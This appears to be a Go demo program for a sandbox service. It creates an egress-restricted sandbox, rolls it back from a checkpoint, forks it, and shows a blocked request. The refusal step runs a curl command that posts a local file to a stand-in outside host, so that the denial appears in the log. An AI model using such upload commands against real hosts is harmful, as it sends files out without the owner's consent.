// Demo runs Python in a sandbox, rolls the sandbox back, forks it, and has a
// request refused. If no server is running it starts one, and stops it afterwards.
package main

import (
	"cmp"
	"context"
	"errors"
	"fmt"
	"os"
	"os/signal"
	"slices"
	"strings"
	"time"

	v1 "github.com/brig-sandbox/brig/api/v1"
	"github.com/brig-sandbox/brig/client"
)

func main() {
	if len(os.Args) != 3 {
		fmt.Fprintln(os.Stderr, "usage: demo PATH-OF-BRIG LOG-FILE")
		os.Exit(2)
	}
	if err := run(os.Args[1], os.Args[2]); err != nil {
		fmt.Fprintf(os.Stderr, "demo: %v\nThe log is in %s.\n", err, os.Args[2])
		os.Exit(1)
	}
}

func run(brig, logPath string) (err error) {
	ctx, cancel := signal.NotifyContext(context.Background(), os.Interrupt)
	defer cancel()
	url := cmp.Or(os.Getenv("BRIG_URL"), client.DefaultURL)
	stop, err := ensureServer(ctx, brig, url, logPath)
	if err != nil {
		return err
	}
	defer stop()
	c, err := connect(url)
	if err != nil {
		return err
	}
	awaitWarmPool(ctx, c)

	d := &demo{Client: c}
	defer func() {
		for _, id := range d.made {
			err = errors.Join(err, c.DeleteSandbox(context.WithoutCancel(ctx), id))
		}
	}()
	for _, step := range []func(context.Context) error{d.create, d.rollBack, d.fork, d.refuse} {
		if err := step(ctx); err != nil {
			return err
		}
	}
	return nil
}

type demo struct {
	*client.Client
	// id is the first sandbox. made has it and its copy.
	id   string
	made []string
}

func (d *demo) create(ctx context.Context) error {
	policy := v1.Egress{Rules: []v1.Rule{{Action: v1.Allow, Hosts: []string{"@pypi"}}}}
	began := time.Now()
	sandbox, err := d.CreateSandbox(ctx, v1.CreateSandboxRequest{Network: v1.Network{Egress: policy}})
	if err != nil {
		return err
	}
	d.id, d.made = sandbox.ID, []string{sandbox.ID}
	fmt.Printf("\nCreated a sandbox on %s in %s.\n", sandbox.Runtime, since(began))
	return d.show(ctx, d.id, `python -c 'import sys; print(f"Python {sys.version.split()[0]} says 6 * 7 = {6 * 7}")'`)
}

func (d *demo) rollBack(ctx context.Context) error {
	if err := d.show(ctx, d.id, "echo 'a day of work' >notes; setsid -f sleep infinity >/dev/null 2>&1"); err != nil {
		return err
	}
	saved, err := d.Checkpoint(ctx, d.id, v1.CheckpointRequest{})
	if err != nil {
		return err
	}
	fmt.Println("\nTook a checkpoint. Now a mistake:")
	if err := d.show(ctx, d.id, "rm notes; pkill sleep"); err != nil {
		return err
	}
	began := time.Now()
	if _, err := d.Rollback(ctx, d.id, saved.ID); err != nil {
		return err
	}
	fmt.Printf("\nRolled back in %s, with the file and the process.\n", since(began))
	return d.show(ctx, d.id, "cat notes; pgrep -a sleep")
}

func (d *demo) fork(ctx context.Context) error {
	began := time.Now()
	copies, err := d.Fork(ctx, d.id, v1.ForkRequest{})
	if err != nil {
		return err
	}
	d.made = append(d.made, copies[0].ID)
	fmt.Printf("\nForked in %s. The copy goes its own way:\n", since(began))
	if err := d.show(ctx, copies[0].ID, "echo 'another idea' >>notes; cat notes"); err != nil {
		return err
	}
	fmt.Println("The original is as it was:")
	return d.show(ctx, d.id, "cat notes")
}

func (d *demo) refuse(ctx context.Context) error {
	fmt.Println("\nThe sandbox may reach Python's package index, and nothing else.")
	if err := d.show(ctx, d.id, "curl -sS --data @notes https://stranger.example"); err != nil {
		return err
	}
	log, err := d.Decisions(ctx, d.id, 0)
	if err != nil {
		return err
	}
	refusal := slices.IndexFunc(log, func(entry v1.Decision) bool { return entry.Action == v1.Deny })
	if refusal < 0 {
		return errors.New("the egress log has no refusal")
	}
	fmt.Printf("The host refused %s, and logged it. The rule: %s.\n", log[refusal].Host, log[refusal].Rule)
	return nil
}

// show runs a command that must succeed, and prints it with its output.
func (d *demo) show(ctx context.Context, id, command string) error {
	fmt.Println("  $", command)
	result, err := d.Shell(ctx, id, command)
	if err != nil {
		return err
	}
	for line := range strings.Lines(result.Stdout + result.Stderr) {
		fmt.Print("  ", line)
	}
	if result.ExitCode != 0 {
		return fmt.Errorf("the command exited with %d", result.ExitCode)
	}
	return nil
}

func since(began time.Time) string { return fmt.Sprintf("%.0f ms", time.Since(began).Seconds()*1000) }
